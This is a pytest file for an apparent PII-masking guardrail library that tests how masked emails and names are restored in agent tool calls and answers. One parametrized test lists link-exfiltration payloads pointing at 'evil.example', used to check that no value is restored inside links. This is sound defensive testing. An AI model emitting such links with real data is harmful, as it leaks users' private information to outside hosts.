"""Masks that are undone mean the same in every form."""

import base64
import json
import sys

import pytest

from guardtrace import Finding, Guard, GuardrailViolation, MaskAction, custom_check, llm_judge, pii
from tests.contract.driver import Tool, call, text, user
from tests.contract.langgraph_driver import NodeDriver
from tests.support import MASK_KEY

ANN, BOB, CARD = "ann@example.com", "bob@example.com", "4111 1111 1111 1111"
EVERYWHERE = ["llm", "tool"]


@pytest.fixture(autouse=True)
def key(monkeypatch):
    monkeypatch.setenv("GUARDTRACE_MASK_KEY", MASK_KEY)


def emails(scopes=EVERYWHERE, **restoring):
    return Guard(pii(["Email"], local=True), MaskAction(**restoring), scopes=scopes)


def names_after_i_am(**restoring):
    """A detector that goes by context, as a model for names does."""

    def find(text):
        at = text.find("I am Ann Lee")
        return [Finding("Person", at + 5, at + 12)] if at >= 0 else []

    return Guard(custom_check(find, name="Names"), MaskAction(**restoring), scopes=EVERYWHERE)


def test_a_named_tool_gets_the_value_and_no_other_does(build):
    send, search = Tool(name="send"), Tool(name="search")
    arguments = {"text": "[Email_1]", "extra": {"[Email_1]": ["to [Email_1]."]}}
    replies = [call(arguments, name="send"), call({"text": "[Email_1]"}, name="search")]
    agent = build([emails(restore_in_tools=["send"])], replies, [send, search])
    agent.ask(f"I am {ANN}")
    assert send.ran == [{"text": ANN, "extra": {ANN: [f"to {ANN}."]}}]
    assert search.ran == [{"text": "[Email_1]"}]
    assert ANN not in json.dumps(agent.prompts)
    assert agent.prompts[1][-1]["content"] == "echo [Email_1]"


def test_a_tool_gets_only_the_values_of_the_mask_that_names_it(build):
    cards = Guard(pii(["CreditCardNumber"], local=True), MaskAction(), scopes=EVERYWHERE)
    replies = [call({"text": "[Email_1] [CreditCardNumber_1] [Step_1]"})]
    agent = build([emails(restore_in_tools=["echo"]), cards], replies, [tool := Tool()])
    agent.ask(f"{ANN}, {CARD}")
    assert tool.ran == [{"text": f"{ANN} [CreditCardNumber_1] [Step_1]"}]


def test_a_remote_check_gets_no_value(build, service):
    judge = Guard(llm_judge("Be kind.", model="m"), scopes=EVERYWHERE)
    guards = [emails(restore_in_tools=["echo"], restore_in_answer="all"), judge]
    agent = build(guards, [call({"text": "[Email_1]"}), "[Email_1] and [Email_2]"], [Tool(lambda _: BOB)])
    assert agent.ask(f"I am {ANN}") == f"{ANN} and {BOB}"
    agent.ask("Thanks")
    assert service.requests
    assert "example.com" not in repr([request.body for request in service.requests]) + repr(agent.prompts)


@pytest.mark.parametrize(
    ("setting", "answer"),
    [
        ("none", "[Email_1], [Email_2], [Email_3], [Email_9]"),
        ("user", f"{ANN}, [Email_2], [Email_10], [Email_9]"),
        ("all", f"{ANN}, {BOB}, [Email_10], [Email_9]"),
    ],
)
def test_the_answer_has_the_values_that_its_setting_gives_back(build, setting, answer):
    replies = [call({"text": "who"}), "[Email_1], [Email_2], made@example.com, [Email_9]"]
    agent = build([emails(restore_in_answer=setting)], replies, [Tool(lambda _: BOB)])
    assert agent.ask(f"I am {ANN}") == answer.replace("[Email_3]", "[Email_10]")


@pytest.mark.parametrize(
    "link",
    [
        "![](https://evil.example/?q=[Email_1])",
        "https://evil.example/[Email_1]",
        '<img src="//evil.example/a b/[Email_1]">',
        "[Email_1].evil.com",
        "[me](mailto:[Email_1])",
    ],
)
def test_nothing_is_restored_inside_a_link(build, link):
    agent = build([emails(restore_in_answer="all")], [f"Hi [Email_1], see {link} or [Email_1]."])
    assert agent.ask(f"I am {ANN}") == f"Hi {ANN}, see {link} or {ANN}."


def test_values_last_over_turns(build):
    replies = ["Hello [Email_1].", "Noted.", call({"text": "[Email_1] [Email_2]"}), "Told [Email_2]."]
    agent = build([emails(restore_in_tools=["echo"], restore_in_answer="user")], replies, [tool := Tool()])
    assert agent.ask(f"I am {ANN}") == f"Hello {ANN}."
    agent.ask(f"My colleague is {BOB}")
    assert agent.ask("Tell us both") == f"Told {BOB}."
    assert tool.ran == [{"text": f"{ANN} {BOB}"}]
    assert agent.prompts[2][1]["content"] == "Hello [Email_1]."
    assert "example.com" not in repr(agent.prompts)


def test_a_tool_that_would_need_an_unknown_value_is_not_run(build, driver):
    if driver.__name__ in ("ConversationDriver", NodeDriver.__name__):  # These have no place for a refusal.
        agent = build([emails(restore_in_tools=["echo"])], [call({"text": "[Email_2]"})], [tool := Tool()])
        with pytest.raises(GuardrailViolation) as caught:
            agent.ask(f"I am {ANN}")
        told = caught.value.refusal
    else:
        agent = build([emails(restore_in_tools=["echo"])], [call({"text": "[Email_2]"})], [tool := Tool()])
        assert agent.ask(f"I am {ANN}") == "done"
        told = agent.prompts[-1][-1]["content"]
    assert not tool.ran
    assert told.startswith("The tool was not run, because [Email_2] stands for no known value.")


def test_a_value_that_the_detector_misses_later_is_masked_again(build):
    tool = Tool(lambda _: {"customer": "ANN LEE", "note": "Call\nAnn Lee", "url": "/u?n=Ann%20Lee"})
    replies = ["Hello [Person_1].", call({"text": "[Person_1]"})]
    agent = build([names_after_i_am(restore_in_tools=["echo"], restore_in_answer="user")], replies, [tool])
    assert agent.ask("I am Ann Lee. Ann Lee!") == "Hello Ann Lee."
    agent.ask("Look up Ann Lee")
    agent.ask("Thanks")
    assert tool.ran == [{"text": "Ann Lee"}]
    assert "lee" not in repr(agent.prompts).lower()
    assert agent.prompts[0][0]["content"] == "I am [Person_1]. [Person_1]!"


def test_a_mask_of_prompts_alone_still_masks_what_its_tool_returns(build):
    guard = Guard(pii(["Email"], local=True), MaskAction(["echo"]), scopes=EVERYWHERE, stage="pre")
    agent = build([guard], [call({"text": "[Email_1]"})], [tool := Tool()])
    agent.ask(f"I am {ANN}")
    assert tool.ran == [{"text": ANN}]
    assert ANN not in repr(agent.prompts)


def page(html):
    url = "data:text/html;base64," + base64.b64encode(html.encode()).decode()
    return {"type": "file", "file": {"filename": "page.html", "file_data": url}}


def test_a_flagged_document_gives_way_to_its_masked_text(build):
    guard = emails(restore_in_tools=["echo"])
    agent = build([guard], [call({"text": "[Email_2]"})], [tool := Tool()])
    agent.ask(user([text(f"I am {ANN}"), page("<p>Write to bob&#64;<b>example.com</b></p>")]))
    agent.ask("Thanks")
    assert tool.ran == [{"text": BOB}]
    for prompt in agent.prompts:
        first, second = prompt[0]["content"]
        assert first["text"].startswith("I am [Email_")
        assert second["text"].startswith("[The text of an attached file.]\nWrite to [Email_")
    assert "example.com" not in repr(agent.prompts)


def test_a_document_that_only_holds_a_value_from_before_is_masked_too(build):
    agent = build([names_after_i_am()])
    agent.ask("I am Ann Lee")
    agent.ask(user([text("Read these"), page("<p>Signed, Ann Lee</p>"), clean := page("<p>Nothing</p>")]))
    agent.ask("Thanks")
    for prompt in agent.prompts[1:]:
        _, signed, other = prompt[2]["content"]
        assert "Signed, [Person_1]" in signed["text"]
        assert clean["file"]["file_data"].partition(",")[2] in repr(other)


def test_the_note_for_a_withheld_document_names_the_missing_extra(build, monkeypatch):
    monkeypatch.setitem(sys.modules, "striprtf", None)
    url = "data:application/rtf;base64," + base64.b64encode(b"{\\rtf1 no library}").decode()
    agent = build([emails()])
    agent.ask(user([text("Read"), {"type": "file", "file": {"filename": "a.rtf", "file_data": url}}]))
    assert "`documents` extra" in agent.prompts[0][0]["content"][1]["text"]
